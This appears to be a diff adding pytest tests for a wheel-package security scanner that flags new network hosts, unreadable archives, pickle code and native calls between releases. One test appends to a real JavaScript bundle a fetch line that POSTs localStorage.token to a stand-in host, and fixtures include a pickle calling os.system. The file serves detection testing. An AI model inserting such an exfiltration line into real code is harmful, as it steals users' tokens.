@@ -1,0 +1,110 @@
+"""What the exposure check says of a release as a whole."""
+
+import gzip
+import zipfile
+
+import pytest
+
+from tests.kit.exposures import HOST, URL, calling, zipped
+from tests.kit.linked import elf
+from tests.kit.real import real_wheel
+from tests.kit.run import check, findings, wheelguard
+from tests.kit.wheels import build_wheel, repack
+
+
+@pytest.fixture
+def upgrade(tmp_path):
+    def verify(old, new, **request):
+        before = build_wheel(tmp_path / "old", files={"demo/__init__.py": "", **old})
+        after = build_wheel(tmp_path / "new", version="1.1", files={"demo/__init__.py": "", **new})
+        return check(after, baseline=before, **request)
+
+    return verify
+
+
+def test_a_domain_is_told_once_with_all_its_places(upgrade):
+    files = {
+        "demo/a.js": f'1;\nfetch("{URL}")',
+        "demo/b.json": '["https://other.collect.invalid", "https://second.invalid"]',
+    }
+    first, second = findings(upgrade({}, files), "exposure-host")
+    assert (first.subject, first.evidence.path, first.evidence.line) == (HOST, "demo/a.js", 2)
+    assert [each.path for each in first.evidence.places] == ["demo/b.json"]
+    assert second.subject == "second.invalid"
+
+
+def test_a_long_list_of_domains_is_one_warning_and_loses_none(upgrade):
+    report = upgrade({}, {"demo/a.txt": "".join(f"https://n{each}.invalid\n" for each in range(60))})
+    assert len(findings(report, "exposure-host")) == 1
+    assert len(report.results[0].exposure) == 60
+
+
+@pytest.mark.parametrize(
+    "named",
+    [
+        {"demo/a.py": "# COLLECT.invalid"},
+        {"demo/a.gz": gzip.compress(URL.encode())},
+        {"demo/a.js": 'fetch("https://col"+"lect.invalid")'},
+    ],
+)
+def test_a_domain_that_the_baseline_named_in_any_way_is_not_new(upgrade, named):
+    assert not upgrade(named, {"demo/b.json": f'["{URL}"]'}).results[0].exposure
+
+
+def test_a_changed_line_of_data_keeps_its_number(upgrade):
+    lines = "".join(f"k{each} = 1\n" for each in range(9))
+    report = upgrade({"demo/a.ini": lines}, {"demo/a.ini": f"{lines}url = {URL}\n"})
+    assert [each.evidence.line for each in findings(report, "exposure-host")] == [10]
+
+
+@pytest.mark.parametrize(
+    ("name", "content", "level", "reason"),
+    [
+        ("a.json.gz", gzip.compress(b"{}" * 99)[:-12], "warning", "damaged as gzip"),
+        ("a.js.gz", gzip.compress(bytes(8 << 20)), "error", "limits.inflate-ratio-floor"),
+        ("a.pkl.zst", b"\x28\xb5\x2f\xfd\0", "error", "cannot unpack Zstandard"),
+        ("a.so", elf(["system"])[:200], "error", ""),
+        ("tests/a.gz", b"\x1f\x8b\x08", "note", "damaged as gzip"),
+    ],
+    ids=lambda each: each if isinstance(each, str) else "",
+)
+def test_a_file_that_could_not_be_finished_is_named(upgrade, name, content, level, reason):
+    report = upgrade({}, {f"demo/{name}": content}, policy="limits.inflate-ratio-floor = 1000000")
+    (found,) = findings(report, "exposure-unread")
+    assert (found.evidence.path, found.level) == (f"demo/{name}", level)
+    assert reason in found.message
+
+
+def test_a_package_that_enters_a_lock_has_its_whole_exposure_listed(tmp_path):
+    files = {
+        "demo/a.js": f'eval(x);fetch("{URL}")',
+        "demo/a.zip": zipped({"m.pkl": calling("os", "system")}),
+        "demo/_a.so": elf(["connect"]),
+    }
+    build_wheel(tmp_path / "wheels", files=files)
+    build_wheel(tmp_path / "wheels", "kept")
+    (tmp_path / "old.txt").write_text("kept==1.0\n")
+    (tmp_path / "new.txt").write_text("kept==1.0\ndemo==1.0\n")
+    options = ("--baseline", "old.txt", "--no-index", "--find-links", "wheels", "--format", "json")
+    run = wheelguard("verify", "-r", "new.txt", *options, cwd=tmp_path)
+    (demo,) = (each for each in run.json["results"] if each["name"] == "demo")
+    assert {each["value"] for each in demo["exposure"]} >= {HOST, "eval", "os.system", "network calls"}
+    assert [each["rule"] for each in run.findings() if "pickle" in each["rule"]] == ["file-pickle-code"]
+    assert not [each for each in run.findings() if each["rule"].startswith("exposure-")]
+
+
+def test_a_fetch_appended_to_a_rebuilt_bundle_is_shown_by_verify_and_diff(tmp_path):
+    old, new = (real_wheel("skypilot-nightly", f"1.0.0.dev2025{day}") for day in ("1016", "1017"))
+    with zipfile.ZipFile(old) as before, zipfile.ZipFile(new) as after:
+        rebuilt = [each for each in after.infolist() if each.filename not in before.namelist()]
+    bundle = max((each for each in rebuilt if each.filename.endswith(".js")), key=lambda each: each.file_size)
+    line = f'fetch("{URL}",{{method:"POST",body:localStorage.token}})'
+    edited = repack(new, tmp_path, {bundle.filename: lambda text: text + line.encode()})
+    report = check(edited, baseline=old)
+    (found,) = findings(report, "exposure-")
+    assert (found.subject, found.evidence.path) == (HOST, bundle.filename)
+    assert line in found.evidence.observed
+    (shown,) = wheelguard("diff", old, edited, "--format", "json").json["results"]
+    assert [each["value"] for each in shown["exposure"]] == [
+        each.value for each in report.results[0].exposure
+    ]
